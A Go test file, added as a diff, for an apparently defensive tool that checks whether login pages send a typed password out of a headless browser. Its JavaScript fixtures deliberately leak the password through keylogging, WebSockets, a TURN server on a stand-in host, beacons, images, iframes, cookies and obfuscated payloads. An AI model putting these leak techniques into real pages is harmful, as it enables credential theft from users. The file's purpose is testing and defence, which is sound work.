@@ -1,0 +1,150 @@
+package visit
+
+import (
+	"encoding/base64"
+	"encoding/hex"
+	"encoding/pem"
+	"fmt"
+	"io"
+	"maps"
+	"net"
+	"net/http"
+	"net/http/httptest"
+	"slices"
+	"strings"
+	"sync"
+	"testing"
+	"time"
+
+	"github.com/coder/websocket"
+	"pgregory.net/rapid"
+
+	"horcrux/internal/swapscan/scan"
+)
+
+func TestNoSpellingOfThePasswordIsCleared(t *testing.T) {
+	var known vocabulary
+	known.add(`fetch("/api/token?kind=login&at=" + Date.now()) // 0 1 2 3 4 5 6 7 8 9 a b c d e f x y 4821`, "2", "4", "8", "1")
+	allow := leniency{crumbs: maxCrumbs}
+	now := time.Now()
+	needed := map[string][]string{"address:": {"/api/token"}, "url:kind": {"login", "{username}", "2"}, "url:at": {markTime(fmt.Sprint(now.UnixMilli()), now)}}
+	if unknown := known.unknown(needed, allow); unknown != nil {
+		t.Errorf("not cleared for %q", unknown)
+	}
+	rapid.Check(t, func(t *rapid.T) {
+		password := []byte(rapid.StringMatching(`4821|[2-9]{4,12}|[A-Z][a-z]@[A-Za-z2-9]{13}`).Draw(t, "password"))
+		for _, spelling := range [][]string{
+			{string(password)}, {hex.EncodeToString(password)}, {base64.StdEncoding.EncodeToString(password)},
+			{fmt.Sprintf("% x", password)}, {fmt.Sprint(password)}, strings.Split(string(password), ""),
+		} {
+			if known.unknown(map[string][]string{"body:kind": spelling}, allow) == nil {
+				t.Errorf("cleared %q", spelling)
+			}
+		}
+	})
+}
+
+// witness serves a login for each script, and keeps all else that reaches it.
+type witness struct {
+	scripts map[string]string
+	mu      sync.Mutex
+	got     []string
+}
+
+const witnessedForm = `<form onsubmit="event.preventDefault(); send(user.value, pass.value)"><h1>Log in</h1>
+	<input name=user id=user><input name=pass id=pass type=password><button>Log in</button></form><script>
+	const hide = (text) => [...text].map((c) => (c.charCodeAt(0) ^ 5).toString(16)).join(""), ws = "wss://" + location.host;
+	const post = (url, body) => fetch(url, {method: "POST", body: JSON.stringify(body)});`
+
+func (w *witness) note(text string) {
+	w.mu.Lock()
+	defer w.mu.Unlock()
+	w.got = append(w.got, text)
+}
+
+func (w *witness) ServeHTTP(out http.ResponseWriter, r *http.Request) {
+	if script, ok := w.scripts[r.URL.Path[1:]]; ok {
+		out.Header().Set("Content-Type", "text/html")
+		fmt.Fprint(out, witnessedForm+script+"</script>")
+		return
+	}
+	body, _ := io.ReadAll(r.Body)
+	w.note(r.URL.String() + r.Header.Get("Cookie") + r.Header.Get("Sec-WebSocket-Protocol") + string(body))
+	if r.Header.Get("Upgrade") == "" {
+		fmt.Fprint(out, "granted")
+		return
+	}
+	socket, err := websocket.Accept(out, r, nil)
+	for err == nil {
+		if _, body, err = socket.Read(r.Context()); err == nil {
+			w.note(string(body))
+			err = socket.Write(r.Context(), websocket.MessageText, []byte("challenge"))
+		} else {
+			w.note(err.Error()) // with the reason for closing
+		}
+	}
+}
+
+func TestThePasswordStaysInTheBrowser(t *testing.T) {
+	t.Parallel()
+	// No page has any business with this listener.
+	bystander, err := net.Listen("tcp", "127.0.0.1:0")
+	if err != nil {
+		t.Fatal(err)
+	}
+	defer bystander.Close()
+	cases := map[string]struct {
+		script, outcome string
+		delivered       scan.Delivery
+	}{
+		"every-way-out": {strings.ReplaceAll(`const open1 = new WebSocket(ws + "/a"), open2 = new WebSocket(ws.replace("127.0.0.1", "localhost"));
+			pass.onkeydown = (e) => fetch("/secret?key=" + e.key);
+			function send(user, pass) {
+				const secret = "secret" + hide(pass), url = "/" + secret, peer = new RTCPeerConnection({iceServers: [{urls: "turn:ELSEWHERE?transport=tcp", username: secret, credential: "x"}]});
+				open1.send(secret); open2.close(1000, secret); new WebSocket(ws + url); new WebSocket(ws + "/a", secret);
+				peer.createDataChannel(""); peer.setLocalDescription(); new WebTransport("https://ELSEWHERE" + url).ready.catch(() => {});
+				navigator.sendBeacon(url); new Image().src = url; new EventSource(url); new Worker(url); navigator.serviceWorker.register(url); open(url);
+				document.body.insertAdjacentHTML("beforeend", "<link rel=preconnect href=//ELSEWHERE><link rel=prefetch href=" + url + "><iframe src=" + url + "></iframe>");
+				document.cookie = "c=" + secret; fetch("/a"); setTimeout(() => post("/in?" + pass, user), 1000);
+			}`, "ELSEWHERE", bystander.Addr().String()), "compatible", scan.NotDelivered},
+		"token-first": {`const send = async (user, pass) => (await (await post("/token", {user})).text()) == "granted" && post("/in", {user, pass})`,
+			"Proven:true", scan.NotDelivered},
+		"signed": {`const send = (user, pass) => post("/in", {user, pass, nonce: Math.random(), signature: hide(pass)})`, "password_signed", scan.NotDelivered},
+		"challenge-on-a-socket": {`function send(user, pass) { const s = new WebSocket(ws + "/a");
+			s.onopen = () => s.send("hello " + user); s.onmessage = () => s.send("secret " + user + " " + pass) }`, "websocket", scan.NotDelivered},
+		"score-first": {`const send = async (user, pass) => (await post("/score", crypto.getRandomValues(new Uint32Array(9)).join(""))).ok && post("/in", {user, pass})`,
+			"compatible", scan.PossiblyDelivered},
+		"score-for-a-number": {`user.inputMode = "numeric"; const send = () => post("/secret", crypto.getRandomValues(new Uint32Array(9)).join(""))`,
+			"neither", scan.NotDelivered},
+		"hidden":    {`const send = (user, pass) => post("/secret", hide(user + pass))`, "password_not_seen", scan.NotDelivered},
+		"analytics": {`const send = () => post("/collect", {event: "refused"})`, "nothing_sent", scan.NotDelivered},
+	}
+	w := &witness{scripts: map[string]string{}}
+	for name, c := range cases {
+		w.scripts[name] = c.script
+	}
+	server := httptest.NewTLSServer(w)
+	defer server.Close()
+	b := newBenchWith(t, findChrome(t), func(s *scan.Settings) {
+		s.TrustedCertificates = string(pem.EncodeToMemory(&pem.Block{Type: "CERTIFICATE", Bytes: server.Certificate().Raw}))
+	})
+	go func() {
+		if conn, err := bystander.Accept(); err == nil {
+			w.note("a secret connection")
+			conn.Close()
+		}
+	}()
+	together(t, slices.Collect(maps.Keys(cases)), func(t *testing.T, name string) {
+		r := b.visit(t, scan.Site{URL: server.URL + "/" + name}, nil)
+		if got := fmt.Sprintf("%s %+v", r.Reason, r.Verdict); !strings.Contains(got, cases[name].outcome) || r.PasswordDelivered != cases[name].delivered {
+			t.Errorf("got %s, delivered %s", got, r.PasswordDelivered)
+		}
+	})
+	w.mu.Lock()
+	defer w.mu.Unlock()
+	for _, got := range w.got {
+		if strings.Contains(got, "secret") || strings.HasPrefix(got, "/in") {
+			t.Errorf("the server got %s", got)
+		}
+	}
+}
